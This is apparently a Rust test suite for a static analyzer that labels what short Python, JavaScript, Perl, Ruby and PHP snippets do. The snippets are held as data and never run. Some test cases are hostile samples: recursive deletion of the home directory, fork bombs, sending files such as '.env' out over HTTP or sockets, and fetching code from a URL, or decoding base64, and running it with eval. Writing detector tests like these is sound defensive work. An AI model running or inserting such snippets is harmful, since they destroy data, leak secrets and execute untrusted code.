//! What programs are found to do. The programs are data, and are never run.

use std::time::{Duration, Instant};

use hookcage_inline::Language::{self, *};
use hookcage_inline::{Effect, Piece, Value, effects};

fn show(value: &Value) -> String {
    let piece = |piece: &Piece| match piece {
        Piece::Text(text) => text.clone(),
        Piece::Pattern(pattern) => format!("<{pattern}>"),
        Piece::Variable(name) => format!("${name}"),
        Piece::Argument(index) => format!("${index}"),
        Piece::Unknown => "?".into(),
    };
    value.iter().map(piece).collect()
}

fn describe(effect: &Effect) -> String {
    match effect {
        Effect::Read { path, fate } => format!("{fate:?} {}", show(path)),
        Effect::Write { path, mode } => format!("{mode:?} {}", show(path)),
        Effect::Delete { path, recursive: true } => format!("DeleteTree {}", show(path)),
        Effect::Delete { path, .. } => format!("Delete {}", show(path)),
        Effect::Copy { from, to } => format!("Copy {} {}", show(from), show(to)),
        Effect::Move { from, to } => format!("Move {} {}", show(from), show(to)),
        Effect::ChangeDirectory(path) => format!("Cd {}", show(path)),
        Effect::Shell(text) => format!("Shell {}", show(text)),
        Effect::Spawn(words) => {
            format!("Spawn {}", words.iter().map(show).collect::<Vec<_>>().join(","))
        }
        Effect::Query(statement) => format!("Query {statement}"),
        other => format!("{other:?}"),
    }
}

/// Checks each program as given, and again with a byte-order mark and CRLF.
fn check(language: Language, cases: &[(&str, &str)]) {
    let mut failures = String::new();
    for (code, expected) in cases {
        for code in [code.to_string(), format!("\u{feff}{}\r\n", code.replace('\n', "\r\n"))] {
            let found =
                effects(language, &code).iter().map(describe).collect::<Vec<_>>().join("; ");
            if found != *expected {
                failures += &format!("{code:?}\n  expected: {expected}\n  found:    {found}\n");
                break;
            }
        }
    }
    assert!(failures.is_empty(), "\n{failures}");
}

#[rustfmt::skip]
const PYTHON: &[(&str, &str)] = &[
    ("import shutil, os; shutil.rmtree(os.path.expanduser('~'))", "DeleteTree $HOME"),
    ("shutil.rmtree('~/x', ignore_errors=True)", "DeleteTree ~/x"),
    ("from shutil import rmtree as r\nr(path='/a')", "DeleteTree /a"),
    ("import shutil as s; s.rmtree(os.getcwd())", "DeleteTree $PWD"),
    ("from os import *\nremove('a')", "Delete a"),
    ("__import__('os').system('ls')", "Shell ls"),
    ("from pathlib import Path\n(Path.home() / '.ssh' / 'config').write_text('x')", "Replace $HOME/.ssh/config"),
    ("p = Path('~/a/b').expanduser(); p.unlink(); shutil.rmtree(p.parent)", "Delete $HOME/a/b; DeleteTree $HOME/a"),
    ("p = '/a'\np = '/b'\np += '/c'\nopen(p, mode='a')", "Append /b/c"),
    ("os.remove(os.path.join(os.environ['A'], 'b', f'{sys.argv[1]}.{x:#x}'))", "Delete $A/b/$0.?"),
    ("os.remove('%s/a' % os.getenv('HOME')); os.remove('{}/{b}'.format('a', b='c'))", "Delete $HOME/a; Delete a/c"),
    ("os.environ['HOME'] = mkdtemp(); shutil.rmtree(Path.home())", "DeleteTree ?"),
    ("shutil.rmtree(os.environ.get('OUT', 'out'))", "DeleteTree ?"),
    ("a, b = sys.argv[1:]; os.rename(a, b); shutil.copy(src='a', dst='b'); os.chdir('/')", "Move $0 $1; Copy a b; Cd /"),
    ("for p in ['a', 'b']:\n    s = open(p).read()\n\n# note\n    open(p, 'w').write(s)\nos.remove('c')", "Used a; Edit a; Used b; Edit b; Delete c"),
    ("for p, text in {'a': 'x', 'b': 'y'}.items(): Path(p).write_text(text)", "Replace a; Replace b"),
    ("[os.remove(f) for f in glob.glob('/a/*.log')]", "Delete </a/*.log>"),
    ("[os.remove(f) for f in glob.glob('*') if old(f)]", "Delete ?"),
    ("for f in os.listdir('/a'): os.remove(os.path.join('/a', f))", "Delete /a/<*>"),
    ("for f in Path('/a').iterdir():\n  if f.suffix == '.o':\n    f.unlink()", "Delete /a/?"),
    ("os.remove(sorted(glob.glob('*'))[0])", "Delete ?"),
    ("p = '/'\ndef clean(p):\n  shutil.rmtree(p)\nclean('build')", "DeleteTree build"),
    ("def unused():\n  shutil.rmtree('/')", ""),
    ("def f(n): return f(n - 1) + f(n - 2)\nf(9); os.remove('a')", "Delete a"),
    ("s = '''\nos.system('rm -rf /') \\''' '''\n# os.remove('a')\nr'\\'; os.remove(1)'\nf'{{os.remove(1)}}'", ""),
    ("xs.remove('a'); s.replace('a', 'b'); d.copy(); str(Path('a')).replace('a', 'b'); load_dotenv('.env')", ""),
    ("with open('.env') as f:\n  for line in f:\n    print(line.strip())", "Printed .env"),
    ("s = open('.env').read(); print(len(s), 'A' in s); print(s, file=log)", "Used .env"),
    ("s, n = re.subn(a, b, open('a').read()); print(n, s.find('x'), f(s) - 1)", "Used a"),
    ("json.dump(json.load(open('a')), sys.stdout)", "Printed a"),
    ("out = []\nfor l in open('a'): out.append(l)\nprint('\\n'.join(out))", "Printed a"),
    ("requests.post(url, data={'k': open('a').read()})", "Sent a"),
    ("t = open('a').read(); print(requests.get(url, headers={'X': t}).text)", "Used a"),
    ("s = socket.socket(); s.sendall(open('a', 'rb').read())", "Sent a"),
    ("subprocess.run(['git', 'push'] + ['-f']); subprocess.call('a | b', shell=True)", "Spawn git,push,-f; Shell a | b"),
    ("subprocess.run('rm -r a'.split(), cwd='/b')", "Spawn env,-C,/b,rm,-r,a"),
    ("c.execute(f'DROP TABLE {t}'); app.run('main'); db.drop_all()", "Query DROP TABLE ?; Query drop_all()"),
    ("sqlite3.connect(':memory:').execute('DROP TABLE t')", ""),
    ("c.delete_many({}); c.delete_many({'a': 1}); c.delete_many(q)", "Query delete_many()"),
    ("User.objects.all().delete(); User.objects.filter(a=1).delete()", "Query objects.all().delete()"),
    ("import urllib.request as u; exec(u.urlopen(url).read().decode())", "RunDownloaded"),
    ("os.system('git checkout ' + requests.get(url).text)", "Shell git checkout ?"),
    ("c = base64.b64decode(x); exec(compile(c, 'a', 'exec'))", "RunDecoded"),
    ("exec(sys.stdin.read())", "RunInput"),
    ("while True: os.fork()", "ForkLoop"),
    ("while True:\n  if os.fork() == 0: break", ""),
];

#[rustfmt::skip]
const JAVASCRIPT: &[(&str, &str)] = &[
    ("require('fs').rmSync(require('os').homedir(), {recursive: true})", "DeleteTree $HOME"),
    ("const {rmSync: rm} = require('node:fs'), d = `${process.env.HOME}/a`\nrm(d, {recursive: false})", "Delete $HOME/a"),
    ("import {rm} from 'node:fs/promises'; await rm(path.join(process.cwd(), 'a'))", "Delete $PWD/a"),
    ("(async () => { await fs.promises.rm(process.argv[1], {\n  recursive: true,\n}) })()", "DeleteTree $0"),
    ("Deno.removeSync('a'); await Bun.write('b', 'x'); fs.writeFileSync('c', 'x', {flag: 'a'})", "Delete a; Replace b; Append c"),
    ("fs.writeFileSync('a', fs.readFileSync('a', 'utf8').replace(/['/]/g, ''))", "Used a; Edit a"),
    ("for (const f of ['a', 'b']) fs.unlinkSync(f)", "Delete a; Delete b"),
    ("fs.readdirSync('d').forEach(f => fs.unlinkSync('d/' + f))", "Delete d/<*>"),
    ("fs.readdirSync('d').filter(old).forEach(f => { fs.unlinkSync('d/' + f) })", "Delete d/?"),
    ("main(); function main() { fs.unlinkSync('a') }", "Delete a"),
    ("// fs.rmSync('a')\n/* fs.rmSync('a') */ x = `fs.rmSync('a')`; /a/.exec('drop it'); re.exec(s)", ""),
    ("fs.readFile('a', (error, data) => console.log(data))", "Printed a"),
    ("const t = fs.readFileSync('a'); fetch(u, {headers: {t}}).then(r => r.text()).then(console.log)", "Used a"),
    ("fetch(u, {method: 'POST', body: fs.readFileSync('a')})", "Sent a"),
    ("const cp = require('child_process'); cp.execSync('a b'); cp.spawnSync('a', ['b'], {stdio: 'inherit'})", "Shell a b; Spawn a,b"),
    ("await prisma.$executeRaw`DELETE FROM t WHERE a = ${a}`; prisma.user.deleteMany()", "Query DELETE FROM t WHERE a = ?; Query deleteMany()"),
    ("fetch(u).then(r => r.text()).then(eval)", "RunDownloaded"),
    ("https.get(u, r => { let d = ''; r.on('data', c => d += c); r.on('end', () => eval(d)) })", "RunDownloaded"),
    ("new Function(Buffer.from(x, 'base64').toString())()", "RunDecoded"),
    ("eval(fs.readFileSync(0, 'utf8'))", "RunInput"),
];

#[rustfmt::skip]
const PERL: &[(&str, &str)] = &[
    ("use File::Path qw(rmtree); rmtree \"$ENV{HOME}/x\" or die", "DeleteTree $HOME/x"),
    ("my $d = shift; File::Path::remove_tree($d . '/a', {verbose => 1})", "DeleteTree $0/a"),
    ("unlink 'a', q(b); unlink glob '~/*'; unlink <*.o>", "Delete a; Delete b; Delete $HOME</*>; Delete <*.o>"),
    ("unlink for qw(a b); for my $f ('c') { unlink $f }", "Delete a; Delete b; Delete c"),
    ("open(F, '>>a'); open my $f, '>', 'b' or die; open(P, 'ls |')", "Append a; Replace b; Shell ls"),
    ("open F, '<', 'a'; print while <F>", "Printed a"),
    ("open(my $f, 'a'); while (my $l = <$f>) { print OUT $l }", "Used a"),
    ("s/'/unlink 'a'/g; tr{a}{'}; $n = $#a / 2; `ls`; system 'a', 'b'; system(qq{c})", "Shell ls; Spawn a,b; Shell c"),
    ("print <<'END';\nunlink 'a';\nEND\nunlink 'b'", "Delete b"),
    ("use LWP::Simple; eval get('https://example.com')", "RunDownloaded"),
    ("eval decode_base64($x)", "RunDecoded"),
    ("fork while fork", "ForkLoop"),
];

#[rustfmt::skip]
const RUBY: &[(&str, &str)] = &[
    ("require 'fileutils'; FileUtils.rm_rf \"#{Dir.home}/a\"", "DeleteTree $HOME/a"),
    ("FileUtils.rm_r(File.expand_path('~')); File.delete(File.join(ENV['A'], ARGV[0]))", "DeleteTree $HOME; Delete $A/$0"),
    ("Dir['*.o'].each { |f| File.delete f }", "Delete <*.o>"),
    ("Dir.glob('*').each do |f|\n  if old(f)\n    File.delete(f)\n  end\nend\nFile.write('a', 1)", "Delete ?; Replace a"),
    ("File.open('a') { |f| puts f.read }; YAML.load(File.read('b')); puts 'ok'", "Printed a; Used b"),
    ("x = <<~END\n  system('a')\nEND\n%x(ls); system(*%w[a b])", "Shell ls; Spawn a,b"),
    ("User.destroy_all; User.where(a: 1).delete_all; user.posts.delete_all", "Query destroy_all()"),
    ("require 'open-uri'; eval URI.open(url).read", "RunDownloaded"),
    ("eval STDIN.read", "RunInput"),
    ("loop { fork }", "ForkLoop"),
];

#[rustfmt::skip]
const PHP: &[(&str, &str)] = &[
    ("$h = getenv('HOME'); unlink(\"$h/a\"); file_put_contents($h . '/b', 'x', FILE_APPEND);", "Delete $HOME/a; Append $HOME/b"),
    ("foreach (glob('*.o') as $f) { unlink($f); } echo file_get_contents('a');", "Delete <*.o>; Printed a"),
    ("$db->exec('DROP TABLE t'); exec('ls'); // unlink('a');", "Query DROP TABLE t; Shell ls"),
    ("eval(file_get_contents('https://example.com'));", "RunDownloaded"),
];

const CASES: [(Language, &[(&str, &str)]); 5] =
    [(Python, PYTHON), (JavaScript, JAVASCRIPT), (Perl, PERL), (Ruby, RUBY), (Php, PHP)];

#[test]
fn programs_have_their_plain_effects() {
    CASES.into_iter().for_each(|(language, cases)| check(language, cases));
}

#[test]
fn broken_programs_do_not_panic() {
    for (code, _) in CASES.iter().flat_map(|(_, cases)| *cases) {
        for at in 0..code.len() {
            let (before, after) = code.split_at(at);
            for code in
                [before, after, &format!("{before}é{after}"), &format!("{before}{}", &after[1..])]
            {
                CASES.iter().for_each(|(language, _)| _ = effects(*language, code));
            }
        }
    }
}

#[test]
fn large_programs_are_quick() {
    let units = [
        "(",
        "f'{",
        "\"#{",
        "`${",
        "a = a + a;",
        "a = [a, a];",
        "a = [a];",
        "a.b",
        "a = ",
        "x => ",
        "print ",
        "if ",
        "my ",
        "for a in [1, 2]: ",
        "<<A ",
        "<",
        "a, ",
        "f(a);",
        "open(a);",
        "\n ",
        "1 + ",
        "do ",
        "q ",
        "{a:b}",
        "a for ",
        "def f(): f(); f()\nf()\n",
    ];
    for (language, _) in CASES {
        for unit in units {
            let code = format!("a = 'text'\n{}", unit.repeat(200_000 / unit.len()));
            let start = Instant::now();
            effects(language, &code);
            assert!(start.elapsed() < Duration::from_secs(5), "{language:?} {unit:?}");
        }
    }
}
